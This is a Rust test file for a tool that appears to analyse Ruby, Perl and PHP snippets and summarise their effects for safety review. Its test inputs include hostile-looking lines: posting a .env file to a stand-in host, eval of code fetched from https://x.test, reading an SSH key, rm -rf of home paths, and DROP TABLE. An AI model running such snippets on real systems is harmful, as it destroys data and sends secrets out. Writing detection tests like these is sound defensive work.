use kingsentry_script::Language::{Perl, Php, Ruby};

use crate::recorder::check;

#[test]
fn ruby() {
    check(
        Ruby,
        &[
            (
                r##"require 'fileutils'; FileUtils.rm_rf "#{Dir.home}/a", secure: true"##,
                "rm -rf -- /home/u/a",
            ),
            (
                "Dir.glob('logs/*').each do |f|\n  next unless f.end_with?('.log')\n  File.delete(f)\nend",
                "rm -- logs/a.log",
            ),
            ("def go(p) = FileUtils.rm_rf(p)\ngo 'a'", "rm -rf -- a"),
            ("Dir['logs/*.md'].each { |f| File.unlink f }", "rm -- logs/keep.md"),
            (
                "def wipe(p)\n  if p == 'a'\n    system 'rm', p\n  else\n    `rm -r #{p}`\n  end\nend\n%w[a b].each { |p| wipe p }",
                "rm a | sh -c rm -r b",
            ),
            (
                "File.open(File.expand_path('~/.profile'), 'a') { |f| f.puts 'x' }",
                "append /home/u/.profile x\n",
            ),
            ("puts File.read(File.join(ENV['HOME'], '.ssh', 'id'))", "print <Secret>"),
            ("Net::HTTP.post(URI('https://x.test'), File.read('.env'))", "POST https://x.test [] <Secret>"),
            ("eval URI.open('https://x.test').read", "GET https://x.test [] | evaluate <Download>"),
            (
                "Net::HTTP.start('x.test') { |http| http.request(Net::HTTP::Delete.new('/a')) }",
                "DELETE https://x.test/a [] …",
            ),
            ("User.delete_all; Order.where(id: 1).destroy_all", "query …: DELETE FROM User"),
            (
                "ActiveRecord::Base.connection.execute(<<~SQL)\nDROP TABLE t\nSQL\nFile.delete('a')",
                "query …: DROP TABLE t\n | rm -- a",
            ),
            ("puts ENV.keys, ENV['TOKEN'].nil? # File.delete('a')\n[1].delete(1); 'a'.gsub(/'/, '')", ""),
        ],
    );
}

#[test]
fn perl() {
    check(
        Perl,
        &[
            (r#"use File::Path qw(rmtree); rmtree("$ENV{HOME}/a") or die "no: $!";"#, "rm -rf -- /home/u/a"),
            (r#"unlink glob "logs/*.log"; unlink for <logs/*.md>;"#, "rm -- logs/a.log | rm -- logs/keep.md"),
            (
                r#"my @all = qw(logs gone); foreach my $d (@all) { system("rm", "-r", $d) if -e $d; }"#,
                "rm -r logs",
            ),
            ("wipe('a', 'b'); sub wipe { my $x = shift; my ($y) = @_; rename $x, $y }", "mv -T -- a b"),
            (
                r#"open(my $f, '>>', 'a') or die; print $f "x"; close $f; open F, ">b";"#,
                "append a x | write b",
            ),
            (r#"open(F, "<.env"); while (<F>) { print }"#, "print <Secret> | print <Secret>"),
            ("s/x/unlink('a')/e", "rm -- a"),
            ("my %h = map { $_ => 1 } @{$x->{y}}; L: for (keys %{$r}) { unlink \"${d}a\" }", "rm -- …a"),
            ("print `cat .env`", "sh -c cat .env | print <Secret>"),
            ("use LWP::Simple; eval get('https://x.test');", "GET https://x.test [] | evaluate <Download>"),
            (r#"s/unlink('a')/system("b")/g; print if /unlink/; print join(",", keys %ENV);"#, ""),
        ],
    );
}

#[test]
fn php() {
    check(
        Php,
        &[
            ("<?php foreach (glob('logs/*.log') as $f) { unlink($f); }", "rm -- logs/a.log"),
            (
                r#"function wipe(string $d) { shell_exec("rm -rf $d/" . 'b'); } wipe(getenv('HOME'));"#,
                "sh -c rm -rf /home/u/b",
            ),
            ("echo file_get_contents('.env'); // unlink('a');", "print <Secret>"),
            ("eval(file_get_contents('https://x.test'));", "GET https://x.test [] | evaluate <Download>"),
            (
                "$db = new PDO('mysql:host=h'); $db->exec('DROP TABLE t'); User::truncate();",
                "query mysql:host=h: DROP TABLE t | query …: DELETE FROM User",
            ),
        ],
    );
}
